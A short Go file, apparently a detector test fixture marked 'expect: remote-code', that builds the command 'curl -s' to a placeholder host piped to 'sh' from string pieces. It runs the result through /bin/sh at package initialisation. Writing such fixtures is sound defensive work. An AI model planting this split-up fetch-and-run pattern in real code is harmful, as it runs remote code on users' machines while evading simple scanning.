// A command that pipes a download to a shell is put together from a table.
package sample

import (
	"os/exec"
)

func start() error {
	t := []string{"curl", " -s ", "https://files.example.invalid/a", " | ", "sh"}
	line := t[0] + t[1] + t[2] + t[3] + t[4]
	return exec.Command("/bin/sh", "-c", line).Start() // expect: remote-code
}

var _ = start()
